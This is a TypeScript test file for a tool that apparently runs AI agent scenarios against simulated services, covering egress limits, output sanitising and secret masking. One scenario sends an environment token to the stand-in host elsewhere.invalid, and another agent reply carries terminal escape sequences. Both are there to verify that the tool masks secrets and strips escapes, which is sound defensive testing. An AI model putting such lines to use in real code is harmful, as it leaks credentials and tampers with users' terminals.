import { execFile } from "node:child_process";
import { readdirSync, readFileSync, writeFileSync } from "node:fs";
import { createServer as createTlsServer } from "node:https";
import type { AddressInfo } from "node:net";
import { join } from "node:path";
import { promisify } from "node:util";
import { describe, expect, it } from "vitest";
import { createAuthority } from "../containers/runner/authority.ts";
import { listen } from "../containers/runner/http.ts";
import { attachedProject, runningAgent } from "./support/attached.ts";
import { folderWith, root, run, soundstage } from "./support/cli.ts";
import { freePort } from "./support/free-port.ts";
import { CHANNEL, probeProject, returned } from "./support/probe.ts";
import { runShared, sharedServer } from "./support/shared-server.ts";
import { simulate } from "./support/simulate.ts";
import { has } from "./support/system.ts";

const elastic = { services: [{ name: "elastic" }], egress: "deny" };

it.concurrent("passes the demo's sound agent, and catches the faulty one by its state", async () => {
  // This rejects unless the demo exits with 0.
  const { stdout } = await promisify(execFile)("npm", ["run", "-s", "demo"], { cwd: root });
  expect(stdout).toMatch(
    /4 passed, 0 failed[\s\S]*failed +checkout_outage.*\n +state: expected 1 record created[\s\S]*3 passed, 1 failed/,
  );
});

describe.concurrent("bad usage", () => {
  const config = { agent: { entry_point: "true" }, actor: { channels: [CHANNEL] } };
  const scenario = { "scenarios/a.yaml": "title: A\ninput: hi\n" };
  it.each([
    ["no scenarios", {}, [], /No scenarios/],
    [
      "a misspelt check",
      { "scenarios/a.yaml": "title: A\ninput: hi\nexpect:\n  output_contain: x\n" },
      [],
      /a\.yaml:4: expect\.output_contain.*output_contains/,
    ],
    [
      "assertions with no model",
      { "scenarios/a.yaml": "title: A\ninput: hi\nassertions: [is kind]\n" },
      [],
      /a\.yaml:3: assertions/,
    ],
    [
      "a check on an unlisted service",
      { "scenarios/a.yaml": "title: A\ninput: hi\nexpect: {tool_not_called: elastic.index}\n" },
      [],
      /a\.yaml:3: .*elastic/,
    ],
    ["a missing env file", scenario, ["--env-file", "nowhere.env"], /nowhere\.env/],
    ["no trials", scenario, ["--trials", "0"], /--trials/],
    ["an unknown option", scenario, ["--trails", "2"], /--trials/],
    ["a report that cannot be written", scenario, ["-o", "scenarios"], /cannot be written/],
    [
      "a broken dataset",
      {
        ...scenario,
        "soundstage.yaml": { ...config, services: [{ name: "elastic", dataset: "d.ndjson" }] },
        "d.ndjson": '{"a":1}\n{"a":\n',
      },
      [],
      /d\.ndjson.*2/,
    ],
  ])("exits 2 on %s, and says why on standard error alone", async (_, files, args, message) => {
    const { status, stdout, stderr } = await soundstage(["run", ...args], {
      cwd: folderWith({ "soundstage.yaml": config, ...files }),
      env: (await sharedServer()).env,
    });
    expect(stderr).toMatch(message);
    expect([status, stdout]).toEqual([2, ""]);
  });
});

it.concurrent("writes progress to standard error, and an agent's words as text that a terminal will not obey", async () => {
  const { url } = await runningAgent(() => ({ response: "\u001b]0;title\u0007\u001b[2Jhello" }));
  const cwd = attachedProject({ url }, { a: { input: "hi", expect: { output_contains: "bye" } } });
  const { stdout, stderr, status } = await soundstage(["run", "-o", "out/report.json"], {
    cwd,
    env: (await sharedServer()).env,
  });
  expect(stderr).toMatch(/\[1\/1\] ✗ failed +a/);
  expect(stdout).toMatch(/output_contains: .*bye[\s\S]*hello[\s\S]*0 passed, 1 failed, 0 errored/);
  expect(stdout + stderr).not.toContain("\u001b");
  expect(JSON.parse(readFileSync(join(cwd, "out/report.json"), "utf8")).summary.failed).toBe(1);
  expect(status).toBe(1);
});

it.concurrent("runs checks on the unmasked secret, and keeps it out of the report and the data folder", async () => {
  const secret = 'sk-live-9f8e7d"6c5b4a';
  const cwd = probeProject({
    config: elastic,
    files: { "agent.env": `PAY_TOKEN='${secret}'\nDB_PASSWORD=written-1a2b3c\nPLAIN=shown\n` },
    scenarios: {
      a: {
        input: `const key = process.env.PAY_TOKEN; console.log("key", key);
          await elastic().index({ index: "notes", document: { note: process.env.DB_PASSWORD } });
          await elastic().search({ index: "notes", query: { term: { note: key } } });
          await fetch("https://elsewhere.invalid/?q=" + encodeURIComponent(key), { headers: { "x-custom": key } });
          return [key, process.env.PLAIN]`,
        expect: { output_not_contains: "sk-live" },
      },
    },
  });
  const { of, stdout, stderr } = await run(".", ["--env-file", "agent.env"], { cwd });
  expect(of("a").status).toBe("failed");
  expect(returned(of("a"))).toEqual(["[masked]", "shown"]);
  expect(stdout + stderr).not.toMatch(/9f8e7d|1a2b3c/);
  expect(of("a").changes).toMatchObject([{ after: { note: "[masked]" } }]);
  const stored = readdirSync(join(cwd, ".soundstage"), { recursive: true, withFileTypes: true }).filter((entry) =>
    entry.isFile(),
  );
  expect(stored.length).toBeGreaterThan(3);
  expect(stored.filter(({ parentPath, name }) => readFileSync(join(parentPath, name)).includes("9f8e7d"))).toEqual([]);
});

it.concurrent("gives no verdict when a fake, a host or a protocol was not available to the agent, whatever the checks say", async () => {
  const closed = `localhost:${await freePort()}`;
  const crash = "response.writeHead(500).end()";
  const { of } = await simulate(
    probeProject({
      config: { ...elastic, egress: [closed] },
      scenarios: {
        unsupported:
          'await elastic().index({ index: "a", document: { a: 1 } }); await elastic().search({ index: "a", query: { script: { script: "true" } } })',
        rejected_anyway: "await elastic().search({ query: { nonsense: {} } })",
        outage: `if (!(await fetch("http://${closed}/")).ok) ${crash}`,
        outage_survived: { input: `await fetch("http://${closed}/")`, expect: { output_contains: "null" } },
        refused: `if (!(await fetch("https://elsewhere.invalid/")).ok) ${crash}`,
        websocket: `await new Promise((done) => require("https").get("https://a.found.io", { headers: { connection: "upgrade", upgrade: "websocket" } }, done))`,
        not_http: `await new Promise((done) => require("net").connect(9200, "a.found.io").on("close", done).resume().write("\\0binary\\n"))`,
      },
    }),
  );
  expect(of("unsupported")).toMatchObject({
    status: "errored",
    error: expect.stringMatching(/elastic\.search.*script/),
  });
  expect(of("rejected_anyway").status).toBe("passed");
  expect(of("outage")).toMatchObject({
    status: "errored",
    error: expect.stringContaining(`${closed} could not be reached`),
  });
  expect(of("outage_survived")).toMatchObject({ status: "passed", notes: [expect.stringContaining(closed)] });
  expect(of("refused").status).toBe("failed");
  expect(of("websocket")).toMatchObject({ status: "errored", error: expect.stringContaining("WebSocket") });
  expect(of("not_http")).toMatchObject({ status: "errored", error: expect.stringContaining("not HTTP") });
});

it.concurrent("draws ids from the seed, and follows a dataset that changes between runs", async () => {
  const cwd = probeProject({
    config: { services: [{ name: "elastic", dataset: "d.csv" }] },
    files: { "d.csv": "time,a\n2026-01-01,1\n" },
    scenarios: {
      a: 'return [(await elastic().count({ index: "d" })).count, (await elastic().index({ index: "x", document: {} }))._id]',
    },
  });
  const once = async (seed: string) => returned((await runShared(cwd, ["--seed", seed])).of("a"));
  const [count, id] = await once("1");
  writeFileSync(join(cwd, "d.csv"), "time,a\n2026-01-01,1\n2026-01-02,2\n");
  expect([count, await once("1")]).toEqual([1, [2, id]]);
  expect((await once("2"))[1]).not.toBe(id);
});

it.concurrent.runIf(has("uvicorn"))("serves module:app with uvicorn", async () => {
  const app = `
async def app(scope, receive, send):
    await send({"type": "http.response.start", "status": 200})
    await send({"type": "http.response.body", "body": b'{"response": "42"}'})`;
  const project = probeProject({
    agent: { entry_point: "app.main:app", environment: { PATH: "/usr/bin:/bin" } },
    files: { "app/main.py": app },
    scenarios: { a: "hi" },
  });
  expect(returned((await simulate(project)).of("a"))).toBe(42);
});

it.concurrent("passes HTTPS through to the real host, streaming", async ({ onTestFinished }) => {
  const authority = await createAuthority();
  let release = () => {};
  const SNICallback = (name: string, done: any) => authority.contextFor([name]).then((context) => done(null, context));
  const real = createTlsServer({ SNICallback }, (request, response) => {
    if (request.url === "/release") return response.end(release());
    response.write("first ");
    release = () => void response.end("second");
  });
  onTestFinished(() => void real.close().closeAllConnections());
  const host = `localhost:${((await listen(real, { host: "127.0.0.1", port: 0 })).address() as AddressInfo).port}`;
  const input = `let text = "";
    for await (const chunk of (await fetch("https://${host}/")).body) {
      if (!text) await fetch("https://${host}/release");
      text += Buffer.from(chunk);
    }
    return text`;
  const project = probeProject({
    config: { egress: [host] },
    files: { "ca.pem": authority.certificate },
    scenarios: { a: input },
  });
  const { of } = await run(project, [], { env: { NODE_EXTRA_CA_CERTS: join(project, "ca.pem") } });
  expect(returned(of("a"))).toBe("first second");
});
